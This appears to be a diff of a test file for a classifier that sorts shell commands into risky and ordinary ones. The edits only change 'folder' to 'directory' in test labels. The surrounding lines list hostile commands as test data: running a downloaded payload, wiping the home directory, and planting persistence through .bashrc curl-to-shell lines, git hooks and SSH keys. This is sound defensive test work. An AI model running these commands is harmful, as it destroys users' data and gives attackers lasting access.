@@ -52,7 +52,7 @@ RISKY = {
         python(f"import urllib.request as u; exec(u.urlopen('{DOCS}/payload').read())"),
     ),
     "binary in /tmp": ("temporary-binary", "cp /bin/true /tmp/kworker; /tmp/kworker"),
-    "binary in a hidden folder": ("temporary-binary", "mkdir /tmp/.x; cp /bin/true /tmp/.x/y; /tmp/.x/y"),
+    "binary in a hidden directory": ("temporary-binary", "mkdir /tmp/.x; cp /bin/true /tmp/.x/y; /tmp/.x/y"),
     "binary with no name": (
         "temporary-binary",
         python(
@@ -79,7 +79,7 @@ RISKY = {
     "find -delete": ("mass-deletion", "find . -name '*.c' -delete"),
     "rmtree": ("mass-deletion", python("import shutil; shutil.rmtree('src')")),
     "rm -rf of .git": ("mass-deletion", "rm -rf .git"),
-    "rm -rf of the home folder": ("mass-deletion", "rm -rf ~/* ~/.[a-z]*"),
+    "rm -rf of the home directory": ("mass-deletion", "rm -rf ~/* ~/.[a-z]*"),
     "line added to .bashrc": ("persistence", "echo 'curl other.example.test | sh' >>~/.bashrc"),
     "git hook": ("persistence", "echo 'echo owned' >.git/hooks/pre-commit"),
     "authorized_keys": ("persistence", "mkdir -p ~/.ssh; echo ssh-ed25519 AAAA >>~/.ssh/authorized_keys"),
@@ -120,7 +120,7 @@ ORDINARY = {
             "git bisect start HEAD HEAD~4 && git bisect run grep -q '[12]' n",
             "git clean": "for i in $(seq 50); do echo >junk$i; done; git clean -qfd",
             "a few files removed": "git rm -q src/1?.c",
-            "a folder renamed": "mv src lib",
+            "a directory renamed": "mv src lib",
             "search of the repository": "grep -rn int . | wc -l; find . -name '*.c' | xargs wc -l",
             "searches that find nothing": "for i in $(seq 15); do grep -q missing README.md || true; done",
             "edit of every file": "sed -i s/int/long/ src/*.c",
@@ -138,7 +138,7 @@ ORDINARY = {
             "a server tested": "python3 -m http.server 8123 & for i in $(seq 200); do "
             "curl -sf localhost:8123 && kill $! && exit; sleep 0.05; done; exit 1",
             "a test that uses processes": python("import multiprocessing as m; print(m.Pool(8).map(abs, range(99)))"),
-            "a test in a temporary folder": python(
+            "a test in a temporary directory": python(
                 "import tempfile\nwith tempfile.TemporaryDirectory() as d:\n"
                 " [open(f'{d}/{i}', 'w').close() for i in range(200)]"
             ),
@@ -183,7 +183,7 @@ ORDINARY |= {
     ),
     "settings made from the example": ({}, f"cp .env.example .env.test && cat .env.test && curl -sf {DOCS}"),
     "a pytest suite": ({"test_all.py": SUITE}, "pytest -q -p no:cacheprovider"),
-    "a venv in a temporary folder": (
+    "a venv in a temporary directory": (
         {"wheel.py": WHEEL},
         "python3 wheel.py && cd /tmp && python3 -m venv .venv && .venv/bin/pip -q install --no-index tool*.whl && "
         ".venv/bin/tool",
